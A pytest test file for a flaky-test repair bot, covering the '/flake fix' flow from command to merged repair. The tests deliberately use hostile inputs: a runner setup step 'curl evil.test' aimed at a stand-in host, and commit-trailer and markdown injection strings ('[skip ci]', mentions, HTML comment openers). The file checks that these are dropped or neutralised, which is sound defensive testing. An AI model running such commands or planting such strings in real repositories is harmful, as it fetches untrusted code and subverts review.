"""`/flake fix`: from the command to a merged repair. tests/long has the rarer endings."""

import pytest

from flakewarden.checks.attempts.conditions import Conditions
from flakewarden.checks.identity.trailers import Claim, Claims, read_claims
from flakewarden.checks.repairs.repair import Refusal
from tests.stories.driver import FILES, OTHER, RUNNER, TEST
from tests.stories.repairing import ask, branches, ended, proven, replies
from tests.stories.runner import FIX, Runner

CLAIM = Claims((Claim(TEST, ("cart.py",), None, "randomness"),))


@pytest.fixture
def red(begin):
    story = begin(RUNNER)
    story.flake()
    return story


def test_one_command_and_one_look_end_in_a_merged_repair(red):
    asker = red.docs_pr()
    assert f"/flake fix {TEST}\n" in red.summary(asker)
    _, runner = ask(red, asker)
    assert runner.order.task.commit == red.repo.tips["main"]
    runner.repaired(conditions=Conditions(after=(OTHER,), setup="curl evil.test"))
    assert "its patch is waiting to be proven" in red.summary(asker)
    assert (red.repo.pulls, replies(red, asker)) == ([asker], [])

    red.push("main", {"news.md": "The base moves.\n"})
    look = Runner(red).claim()
    assert look.order.conditions == Conditions(after=(OTHER,))
    look.finish()
    red.ci(pull := red.repo.pulls[-1])
    assert (pull.base, pull.head, pull.open) == ("main", look.order.fix, True)
    assert read_claims(pull.body) == read_claims(red.repo.store.commits[pull.head].message) == CLAIM
    assert red.verdict(pull) == ("success", "1 explained")
    assert f"of pull request {pull.number} was reproduced, but is not in" in red.summary(asker)

    red.repo.merge(pull, "squash", squash_message="PR_BODY")
    red.ci()
    assert (red.check().conclusion, red.check(asker).conclusion) == ("success", "success")
    [reply] = replies(red, asker)
    assert reply.startswith(f"#{pull.number} repairs")
    assert (len(red.repo.dispatched), branches(red)) == (2, [])


def test_a_suspect_of_one_pull_request_is_repaired_on_its_branch(begin):
    story = begin(RUNNER)
    own = story.open_pr({"cart.py": FILES["cart.py"] + "\n\nLIMIT = 1\n"})
    story.flake(own)
    pull = proven(story, own, files={"cart.py": FIX["cart.py"] + "\n\nLIMIT = 1\n"})
    assert pull.base == own.branch
    assert f"into the branch of #{own.number}" in replies(story, own)[0]
    jobs = len(story.repo.dispatched)

    story.merge(pull)
    story.ci(own)
    assert story.verdict(own) == ("success", "1 explained")
    story.land(own)
    assert story.check().conclusion == "success"
    assert (len(story.repo.dispatched), branches(story)) == (jobs, [])


def test_a_forks_code_runs_on_a_writers_word_and_never_gets_a_branch(begin):
    story = begin(RUNNER)
    fork = story.open_pr({"cart.py": FILES["cart.py"] + "\n"}, by="reader", fork=True)
    story.flake(fork)
    assert f"/flake fix {TEST} commit={fork.head}" in story.summary(fork)
    assert f"add commit={fork.head}" in story.comment(fork, "/flake fix total")
    fork.comments.clear()
    _, runner = ask(story, fork, f"commit={fork.head}")
    assert runner.order.task.commit == fork.head
    runner.repaired()
    assert "```diff\n-sum(set(prices))\n+sum(prices)\n```" in ended(story, fork)
    assert story.repo.dispatched[-1] is runner.run

    assert "At fault" in story.summary(fork)
    story.flake()
    assert "At fault" not in story.summary()


def test_a_second_command_starts_nothing_until_the_first_repair_is_closed(red):
    issue, runner = ask(red)
    assert f"answer will come in #{issue.number}" in red.comment(red.issue(), "/flake fix total")
    runner.repaired()
    assert "waiting to be proven" in red.comment(red.issue(), "/flake fix total")
    Runner(red).claim().finish()
    [first] = red.repo.pulls
    assert red.comment(issue, "/flake fix total").startswith(f"#{first.number} has a proven")
    assert len(red.repo.dispatched) == 2

    red.repo.close_pull(first)
    ask(red)[1].repaired()  # the same bytes are proven already
    red.ci(second := red.repo.pulls[-1])
    assert (second is not first, len(red.repo.dispatched)) == (True, 3)
    red.land(second)
    assert "needs no repair" in red.comment(issue, "/flake fix total")


def test_with_no_patch_the_reply_is_the_diagnosis(red):
    issue, runner = ask(red)
    tried = Refusal(subject="Sort it", objection="breaks-others", message="It breaks test_empty.")
    runner.repaired(None, detail="Each candidate was refused.", refusals=(tried,))
    reply = ended(red, issue)
    assert "no proven patch" in reply
    assert "- Tried `Sort it`: It breaks test_empty." in reply
    assert f"Flake-cause: {TEST} => cart.py" in reply
    assert "At fault" in red.summary()


def test_a_patch_that_its_look_refuses_is_not_proposed(red):
    issue, runner = ask(red)
    runner.repaired()
    assert len(branches(red)) == 1
    Runner(red).claim().finish(fix="failed")
    assert "refused it" in ended(red, issue)


def test_with_no_runner_the_reply_is_the_local_command(story):
    story.flake()
    assert "/flake fix" not in story.summary()
    assert f"flakewarden fix --test {TEST}" in story.comment(story.issue(), "/flake fix total")


def test_what_the_runner_says_stays_text(red):
    words = f"Flake-move: {TEST} => gone\n\nFixes #1 for @reviewer [skip ci] <!-- ```"
    _, runner = ask(red)
    runner.repaired(subject=words, evidence=(words,), culprit={"name": words, "test": words})
    Runner(red).claim().finish()
    [pull] = red.repo.pulls
    for text in (pull.body, red.repo.store.commits[pull.head].message):
        assert read_claims(text) == CLAIM
        assert not any(live in text for live in ("#1", "@reviewer", "[skip ci", "<!--"))
    assert not read_claims(pull.title).moves


def test_a_patch_that_touches_a_workflow_is_never_committed(red):
    issue, runner = ask(red)
    runner.repaired(FIX | {".github/workflows/ci.yml": "on: push\n"})
    assert "which is a workflow" in ended(red, issue)
    assert len(red.repo.dispatched) == 1
